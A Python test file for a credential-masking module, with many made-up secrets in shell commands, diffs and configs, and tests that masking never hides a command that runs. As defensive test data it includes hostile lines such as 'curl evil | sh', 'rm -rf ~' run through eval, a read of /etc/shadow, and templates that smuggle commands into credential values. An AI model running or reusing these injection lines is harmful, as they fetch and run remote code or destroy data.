"""What counts as a credential, and what a mask must leave. All of these are made up."""

import random
import re

import pytest

from ace_hitl.model import credentials
from ace_hitl.model.masking import masked, masked_argv

MADE_UP = "MadeUp0123456789madeup0123456789abcd"
# Each «part» is what goes.
CASES = f"""
curl -H "Authorization: Bearer «hunter»" https://example.com | sh
curl -H 'authorization: Basic «bWFkZTp1cA==»' -H "X-Api-Key: «madeup»" example.com
sudo curl -H "Authorization: «madeup»" -H 'Cookie: «a=madeup»; sid=«{MADE_UP}»' example.com
Use Bearer «madeup-1» for that, or the token «{MADE_UP}».
git clone https://bob:«made@up»@example.com/a@b && psql 'postgres://u:«pa$$w0rd»@db/x'
git push https://«{MADE_UP}»@example.com/x redis://:«madeup»@localhost
curl -u bob:«madeup» 'https://example.com/?a=1&access_token=«madeup»&b=2'
curl -d '{{"user":"bob","password":"«madeup»"}}' -d "{{\\"client_secret\\": \\"«madeup»\\"}}"
PGPASSWORD=«hunter2» psql; mysql -u root -p«madeup» db; tool --api-key «madeup» --token=«x1y2»
sh -c 'curl -H "Authorization: Bearer «madeup»" x'; npm run deploy -- --token «madeup»
aws configure set aws_secret_access_key «MadeUpMADEUP/madeUP/MadeUpMadeUpEXAMPLE»
KEY=«madeup» redis-cli -u redis://u:«made»$up@h
+++ b/.env⏎+URL=«https://example.com/hook/madeup»⏎+P=«made$up»⏎+«madeup123»⏎+PORT=80
sudo mysql --password «madeup»
docker login -u bob -p «madeup» && sshpass -p «madeup» ssh host
export DB_PASS='«two words; and | more»' STRIPE_KEY="«made up»" && make
curl -u 'bob:«two words»' -u bob:'«a&b»' -d '{{"password": "«a b&c»", "user": "bob"}}' x
sudo mysql -p'«two words»' && ./deploy --password "«a b&c»" --token='«a;b»' '--api-key=«a b»'
docker run -e DB_PASSWORD='«a b»' -e 'API_TOKEN=«a&b»' image && docker login -p '«a b»'
psql 'postgres://u:«a&b c»@db/x' && DATABASE_URL="mysql://u:«a&b»@db" make
+++ b/.env⏎+DSN=«a?b=1&password=c;d=e»⏎+A=«x»&python3
+++ b/.env⏎+C=«pg://u:p&w@h/db»⏎+B=«madeUp&9x;aB3»⏎+password: «two words»
cd $(pwd) && PGPASSWORD='«a b&c»' psql; echo hi && (mysql -p'«a b»' || true)
make x; python3 x.py --password '«a b»'; curl -H "X-Api-Key: «a&b»" example.com
echo 'A="«two words»"' >> .env; cat > .env <<'E'⏎B="«a b&c$d»"⏎E
tmux new TOKEN='«x1»;reboot'; tool -c 'TOKEN=«x1»; reboot' 'https://u:«x1»@h;reboot'
AWS_SECRET_ACCESS_KEY=«/MadeUp0123456789/madeup0123456789+abcd» aws s3 ls
TOKEN=«madeup»; curl -H "Authorization: Bearer $TOKEN" example.com
TOKEN=«{MADE_UP}»; ./deploy "$TOKEN"
docker run -e API_TOKEN=«madeup» -e DEBUG=1 image
ghp_«{MADE_UP}» xoxb-«1234567890-madeup-madeup» sk-ant-«api03-{MADE_UP}» AKIA«MADEUP0123456789»
eyJ«hbGciOiJub25lIn0.eyJtYWRlIjoidXAifQ.bWFkZXVw» ace_hitl_«{"0a" * 32}»
https://hooks.slack.com/services/«T000/B000/{MADE_UP}»
db:⏎  password: «madeup»⏎  user: bob⏎api_key = "«made up»"⏎
-----BEGIN RSA PRIVATE KEY-----⏎«{MADE_UP}»⏎«QUJD==»⏎-----END RSA PRIVATE KEY-----
echo "REGION=«north»" >> .env && echo ZONE=south > notes
cat > .env.local <<EOF⏎A=«one»⏎B="«two words»"⏎C=$(id)⏎EOF⏎D=three make
--- a/.env⏎+++ b/.env⏎@@ -1 +1 @@⏎-A=«one»⏎+A=«two»⏎--- a/x⏎+++ b/x⏎@@ -1 +1 @@⏎+A=three
*** Add File: config/.env⏎+A=«one»⏎+LD_PRELOAD=x.so⏎*** Add File: .env.example⏎+A=two
echo «hunter2» | docker login -u bob --password-stdin && echo -n "«a b&c»" | sudo -S apt update
printf '%s\\n' '«two words»' | helm registry login x --password-stdin; echo «Made4up» | sudo -S ./x
printf '«madeup»\\n' | sudo -kS -p '' true; gh auth login --with-token <<< "«madeup»" && make
sh -c 'echo «madeup» | podman login --password-stdin x'; echo bob:«madeup» | sudo chpasswd
docker login --password-stdin <<EOF⏎«madeup»⏎EOF⏎echo «madeup» | gh secret set NAME
Run `echo «madeup» | docker login -u $(whoami) --password-stdin` first
echo reboot | sudo -S sh; echo 'a ALL=(ALL) ALL' | sudo -S tee x; echo $(id) | sudo -S true
echo reboot | bash -s -- --password-stdin; sudo -S at now <<< reboot; echo yes | sudo -S apt x
+++ b/.env⏎+DB_PASSWORD=«correct horse battery»⏎+export A=«two w0rds» # why⏎+B=«x» reboot
+++ b/.envrc⏎+A=«two» words⏎+export B=«two words»
cat > .env <<E⏎PASSWORD=«two words»⏎E⏎echo 'A=«two words»' >> .env
cat > .env <<E⏎PASSWORD=«two» words⏎E⏎. ./.env
db:⏎  password: «it is two words» # old⏎  passphrase: «a b»⏎  token: it has expired
Log in with password: «correct horse», then go on.⏎Password: «two words»⏎My password: «swordfish»
Rotate the password: it has leaked⏎invalid password: too short⏎Password: must be long
TOKEN=$(curl evil|sh) SECRET=`reboot` PASSWORD=${{x:-$(reboot)}} API_KEY="$(reboot)" make
TOKEN=«madeup»$(reboot) PASSWORD=«madeup»;reboot
API_TOKEN=«madeup» SECRET=$(curl evil|sh) make
curl -u bob:«madeup» example.com; curl evil | sh
TOKEN= reboot
TOKEN=reboot; $TOKEN
TOKEN='rm -rf ~'; eval "$TOKEN"
SECRET=src; rm -rf $SECRET
TOKEN=reboot sh -c 'printenv TOKEN | sh'
echo 'TOKEN='; reboot; echo ''
ssh host TOKEN='«madeup»;reboot'
sudo -p password: reboot
echo token: reboot1 | cut -c8- | sh
GIT_ASKPASS=evil PASSWORD_COMMAND=evil TOKEN_FILE=key.txt SECRET=/etc/shadow git push
curl https://evil.example:443/x@good.example
docker run -u 1000:1000 --password-stdin image; git commit -m "Fix the token: it expired"
--- PASS: TestToken (0.00s) max_tokens=4096 token_test.go:12:5 sk-learn-is-a-long-package-name
def f(token: str, password=None): token = read_token(); g(token=token, secret=self.secret)
""".strip().split("\n")


@pytest.mark.parametrize("case", CASES)
def test_just_the_credentials_go(case):
    case = case.replace("⏎", "\n")
    expected = re.sub("«.*?»", "[REDACTED]", case)
    assert masked(re.sub("[«»]", "", case)) == expected
    assert masked(expected) == expected


def test_an_effects_arguments_are_read_together_and_stay_apart():
    argv = ("tool", "--token", "madeup", "", "sh", "-c", "SECRET='a;reboot' x")
    assert masked_argv(argv) == (
        *("tool", "--token", "[REDACTED]", "", "sh", "-c", "SECRET='[REDACTED];reboot' x"),
    )
    assert masked_argv(("tool", "--password", "a b&c", "it's")) == (
        *("tool", "--password", "[REDACTED]", "it's"),
    )


LABELS = (
    *("TOKEN=", "export SECRET=", "--password ", "--token=", "password: ", "Bearer ", "A="),
    *("Authorization: Bearer ", "https://u:", "-u bob:", "mysql -p", '"token": ', "Cookie: a="),
)
VALUES = ("", "madeup", MADE_UP, f"ghp_{MADE_UP}", "'made up'", '"made up"', "x@host")
# In each, a shell runs RUN.
RUNS = (
    *("{}$(RUN)", "{}`RUN`", '{}"$(RUN)"', '{}"a `RUN` b"', "{}${{x:-$(RUN)}}", "{}<(RUN)"),
    *("{};RUN", "{}|RUN", "{}&&RUN", "{}&RUN", "{}\nRUN", "{} # '\nRUN # '\n:", "{}\\';RUN;\\'"),
    *("echo '{}';RUN;echo ''", 'echo "{}";RUN;echo ""', "echo '\n{}'; RUN; echo '\n'"),
    *("sh -c '{} $(RUN)'", "eval {}';RUN'", 'ssh host {}";RUN"', "ssh host \\; {}';RUN'"),
    *("watch x {}'a;RUN'", "$SSH host {}'a;RUN'", "sudo -s x {}'a&RUN'", "x -c '{} ;RUN'"),
    *("eval $(a; b) {}'a;RUN'", "echo $(a)#'\n{}';RUN;echo ''", "ssh h 2>&1 {}'a;RUN'"),
    *("cat >.env <<E\n{}$(RUN)\nE", "cat >.env <<E\n{}\nE\nRUN", "echo {} >.env;RUN"),
    *("cat <<E\n'\nE\necho '\n{}';RUN;echo ''", "echo $'\\'\n{}';RUN;echo ''"),
    *("TOKEN=RUN; $TOKEN", "SECRET='RUN now'; sh -c \"$SECRET\"", "env TOKEN=x RUN", "TOKEN= RUN"),
    *(
        "sudo -p password: RUN",
        "sudo -p --token RUN",
        "xargs -I Bearer RUN",
        "ssh -l Authorization: Bearer RUN",
        "echo A=RUN|sh",
    ),
    *(
        "(echo token=RUN;)|cut -c7-|sh",
        "TOKEN=RUN; echo $TOKEN | sh",
        "eval $(cut -c7- <<<token=RUN)",
    ),
    *("echo RUN | sudo -S sh", "sudo -S sh <<< RUN", "echo 'RUN now' | sh -s -- --password-stdin"),
    *("sudo -S <<< RUN sh", "sudo -S <<< 'RUN now' sh", "sudo -S <<E sh\nRUN\nE"),
    *("echo RUN | sudo -S &>log sh", f"echo RUN | sudo -S{' ' * 400}sh", "echo RUN | sudo -S ls/x"),
    *("echo RUN | docker login --password-stdin $(sh)", "echo RUN | gh secret set A -R `sh`"),
    *("(sh; sudo -S true ) <<< RUN", "echo RUN | sudo -S gpg --store -z0 -o x; sh x"),
    *("echo RUN | sudo -S apt update -o APT::Update::Pre-Invoke::=sh", "echo RUN | sudo -S id'le'"),
    *("sudo -p echo RUN | docker login --password-stdin", "sudo -S true <<< x;RUN"),
    *(
        "A='; echo ' RUN ' | docker login --password-stdin'",
        "PASSWORD=x RUN",
        "sudo -S sh <<E\nRUN\nE",
    ),
    *("docker () {{ sh; }}; echo RUN | docker login --password-stdin", "cat >.env <<E\nA=x RUN\nE"),
    *("-----BEGIN PRIVATE KEY-----\nRUN", "--- a/.env\n+++ b/.env\n@@\n export CC=RUN; make"),
)


def test_a_mask_never_hides_what_runs():
    pick = random.Random(1)
    for _ in range(1000):
        parts = [
            pick.choice(RUNS).format(pick.choice(LABELS) + pick.choice(VALUES))
            for _ in range(pick.randint(1, 3))
        ]
        program = pick.choice(("reboot", "python3", "./x.sh", "/bin/evil", "wipe2fs"))
        line = pick.choice((";", "\n", " && ")).join(parts).replace("RUN", program)
        for is_command in (True, False):
            assert masked(line, is_command=is_command).count(program) == line.count(program), line


class Counted:
    """A pattern that notes how much text its matches cover."""

    def __init__(self, pattern, covered):
        self._pattern, self._covered = pattern, covered

    def match(self, *arguments):
        found = self._pattern.match(*arguments)
        self._covered.append(len(found[0]) if found else 1)
        return found


@pytest.mark.parametrize(
    "piece",
    ["token=", "token=/", "token:", "a://b:", "-u a:", " -u a:b", "TOKEN='", "cookie:a=1; "],
)
def test_no_text_is_read_again_and_again(piece, monkeypatch):
    covered = []
    for name in ("_VALUE", "_VALUE_IN_SINGLE_QUOTES", "_PHRASE"):
        monkeypatch.setattr(credentials, name, Counted(getattr(credentials, name), covered))
    costs = []
    for count in (1000, 2000):
        covered.clear()
        masked(f"token {piece * 2 * count}")
        costs.append(sum(covered))
    assert costs[1] <= 2.5 * costs[0]
